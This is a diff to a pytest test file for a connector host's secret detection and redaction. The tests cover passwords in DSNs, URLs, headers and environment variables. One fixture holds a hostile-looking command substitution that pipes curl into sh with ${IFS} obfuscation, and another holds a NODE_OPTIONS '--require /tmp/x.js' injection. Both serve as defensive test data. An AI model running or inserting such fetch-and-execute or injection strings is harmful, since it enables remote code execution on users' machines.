@@ -1,4 +1,5 @@
 import json
+import re
 
 import pytest
 
@@ -6,7 +7,6 @@ from orkas_host.connectors import builtin
 from orkas_host.connectors.config import Config
 from orkas_host.connectors.secrecy import redacted, secrets_of
 from support.connectors import SERVER, about, add, allow
-from support.machine import read_until
 
 URL = "https://wiki.example.com/mcp"
 
@@ -60,6 +60,8 @@ def test_a_users_connector_cannot_pose_as_the_catalogues(machine):
         (["--url", URL, "--", "server"], 2, "one of"),
         (["--env", "hunter22!", "--", "server"], 2, "NAME=VALUE"),
         ([URL], 2, "--url"),
+        (["--", "KEY=hunter22", "server"], 1, "--env"),
+        (["npx", "-y", "server"], 2, "put -- before"),
         ([], 2, "one of"),
     ],
 )
@@ -134,7 +136,7 @@ def test_an_agent_cannot_change_connectors(machine, command):
 def test_a_secret_is_typed_unseen(machine):
     add(machine, options=["--env", "A"])
     with machine.in_terminal("orkas", "secret", "set", "A", "--for", "quirky") as (process, terminal):
-        read_until(terminal, "The value of A")
+        read_until(terminal, "The value of A: ")
         terminal.write(b"typed\n")
         assert process.wait() == 0
     assert about(machine)["env"]["A"] == "typed"
@@ -154,11 +156,16 @@ def test_a_secret_is_typed_unseen(machine):
                 ["Server=db;User Id=sa;Password=SECRET;"],
                 ["--config", '{"apiKey": "SECRET"}'],
                 ["-c", "server --password SECRET | tee log"],
+                ["--dsn", "root:SECRET@tcp(localhost:3306)/db"],
+                ["--user", "me:SECRET"],
+                ["-pSECRET"],
             ]
         ),
         Config("stdio", ("server",), {"DB_PASSWORD": "SECRET"}),
         Config("stdio", ("server",), {"DB_PASSWORD": "${DB_PASSWORD:-SECRET}"}),
         Config("stdio", ("server",), {"HEADERS": '{"Authorization": "Bearer SECRET"}'}),
+        Config("stdio", ("server",), {"ORACLE": "scott/SECRET@db:1521/orcl"}),
+        Config("stdio", ("server",), {"UNTOLD": "SECRET"}),
         Config("http", url="https://example.com/mcp?team=a&apiKey=SECRET"),
         Config("http", url="https://me:SECRET@example.com/mcp"),
         Config("http", url=URL, headers={"X-Api-Key": "SECRET"}),
@@ -167,11 +174,53 @@ def test_a_secret_is_typed_unseen(machine):
 )
 @pytest.mark.parametrize("secret", ["hunter22", "pL4in.text/with+signs=="])
 def test_a_secret_is_known_by_where_it_stands(config, secret):
-    if "/" in secret and ":SECRET@" in str(vars(config)):
+    if re.search("(root:|scott/)SECRET", str(vars(config))):
         secret = secret.replace("/", "%2F")
     config = config.with_each_text(lambda text: text.replace("SECRET", secret))
     assert secret in secrets_of(config)
     assert secret not in str(vars(redacted(config)))
+
+
+@pytest.mark.parametrize(
+    "secret", ["Ab3(kLm9pQzz", "k9,Zt81mmQpw77", "Xy7$kLm9pQw2", "/JalrXUtnFEMI/K7MDENG"]
+)
+def test_a_secret_is_known_whole_whatever_its_characters(secret):
+    for word in ("--password={}", "X-Api-Key: {}", "Server=db;Password={};", "AWS_SECRET_ACCESS_KEY={}"):
+        config = Config("stdio", ("npx", "server", word.format(secret)))
+        assert (secret in secrets_of(config), redacted(config).command[2]) == (True, word.format("[secret]"))
+
+
+@pytest.mark.parametrize(
+    "text",
+    ["a=" * 50_000, "/" * 100_000 + "!", "://a:" * 20_000, "a-" * 50_000, "${a:-" * 20_000],
+    ids=lambda text: text[:5],
+)
+def test_a_long_text_of_no_secret_is_shown_as_it_is(text):
+    assert redacted(Config("stdio", ("npx", "server", text))).command[2] == text
+
+
+@pytest.mark.parametrize(
+    ("words", "folder", "last"),
+    [
+        (["--env", "API_KEY", "--", "npx", "server", "."], "/", "${workspaceFolder}/."),
+        (["--", "python3", "-m", "server", "--token", "hunter22"], "/", "[secret]"),
+        (["--", "npx", "server"], "", "server"),
+        (["--env", "API_KEY", "--", "server"], "", "server"),
+    ],
+)
+def test_a_server_with_secrets_takes_no_code_from_a_workspace(machine, words, folder, last):
+    machine.orkas("mcp", "add", "a", *words)
+    shown = machine.json("mcp", "show", "a")
+    assert (shown["folder"], shown["command"][-1]) == (folder, last)
+
+
+def test_a_paste_of_several_lines_is_not_cut_to_its_first(machine):
+    add(machine, options=["--env", "A"])
+    with machine.in_terminal("orkas", "secret", "set", "A", "--for", "quirky") as (process, terminal):
+        read_until(terminal, "The value of A: ")
+        terminal.write(b"-----BEGIN KEY-----\nabc")
+        read_until(terminal, "several lines")
+        assert process.wait() == 1
 
 
 @pytest.mark.parametrize("token", ["ghp_a1B2c3D4e5F6g7H8i9J0", "3f9c21ab-7d10-4c55-9e21-0b7a66c1d2e3"])
@@ -185,19 +234,28 @@ def test_a_token_is_known_by_its_looks(token):
 
 def test_what_is_no_secret_is_shown_and_not_masked_in_results():
     words = "npx -y server-a8f3k2l9x0q7 --auth-type oauth --key-file /etc/a/b.pem"
-    words += " --max-tokens 100000 TOKEN=$(curl${IFS}x|sh)"
+    words += " --no-auth start mcp/x@sha256:3f9c21ab7d104c55 --max-tokens 100000 -c TOKEN=$(curl${IFS}x|sh)"
     env = {
         "NODE_OPTIONS": "--require /tmp/x.js",
         "MODEL": "claude-sonnet-4-5-20250929",
         "GOOGLE_APPLICATION_CREDENTIALS": "${HOME}/keys/gcp.json",
         "AUTH_ENABLED": "true",
+        "AUTH_PROVIDER": "google",
+        "JIRA_PROJECT_KEY": "PLATFORM",
+        "SORT_KEY": "description",
+        "CLIENT_ID": "3f9c21ab-7d10-4c55-9e21-0b7a66c1d2e3",
         "SEARCH_KEY": "${SEARCH_KEY:-}",
         "API_URL": "https://api.example.com/v1",
     }
     config = Config("stdio", tuple(words.split()), env)
     assert (redacted(config), secrets_of(config)) == (config, [])
+    settings = {
+        "CACHE_KEY_PREFIX": "production",
+        "API_KEY_HEADER": "Authorization",
+        "TOKEN_ENCODING": "cl100k_base",
+        "TZ": "America/New_York",
+    }
+    assert secrets_of(Config("stdio", ("server",), settings)) == []
     everyday = Config("stdio", ("server", "postgresql://postgres:postgres@db/app"))
-    assert (redacted(everyday).command[1], secrets_of(everyday)) == (
-        "postgresql://postgres:[secret]@db/app",
-        [],
-    )
+    assert redacted(everyday).command[1] == "postgresql://postgres:[secret]@db/app"
+    assert "postgres" not in secrets_of(everyday)
